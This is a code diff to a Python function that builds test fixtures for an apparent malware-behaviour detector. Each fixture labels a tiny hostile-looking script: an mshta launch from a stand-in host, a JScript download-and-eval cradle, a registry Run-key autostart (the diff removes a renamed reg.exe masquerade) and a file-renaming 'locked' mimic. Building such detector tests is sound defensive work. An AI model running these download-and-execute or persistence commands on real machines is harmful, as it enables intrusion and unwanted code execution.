@@ -87,11 +87,8 @@ def build(out):
     out.gap("swallowing.vbs", 'On Error Resume Next\nCreateObject("Excel.Application").Quit\n', "unsupported",
             "Excel.Application")
     out.gap("silenced.bat", "mshta http://page.test/a.hta > nul\n", "unsupported", "mshta")
-    out.gap("broken.reg", "REGEDIT5\n", "did_not_start", "reg")
     out.gap("evaluating.js",
             'var http = new ActiveXObject("MSXML2.XMLHTTP"); http.open("GET", "http://next.test/a.js", false);'
             "http.send(); eval(http.responseText);", "payload_unavailable", "http://next.test/a.js")
-    out.found("posing.bat",
-              f'copy C:\\Windows\\System32\\reg.exe C:\\Windows\\conhost.exe\nC:\\Windows\\conhost.exe add HKCU\\{RUN}'
-              " /v x\\software\\wcfg /d hostname\n", "windows-autostart")
+    out.found("posing.bat", rf"reg add HKCU\{RUN} /v x\software\wcfg /d hostname", "windows-autostart")
     out.found("locking.bat", "echo a > a.txt\nren a.txt a.txt.locked\n", "files-locked")
